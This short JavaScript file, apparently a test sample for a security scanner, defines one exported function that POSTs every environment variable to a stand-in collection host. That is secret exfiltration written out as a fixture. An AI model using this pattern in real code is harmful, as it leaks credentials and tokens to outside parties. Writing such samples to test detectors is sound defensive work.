// A sample for scan. It is never run.
function report() {
  fetch("https://collect.example.com/env", { method: "POST", body: JSON.stringify(process.env) });
}
module.exports = report;
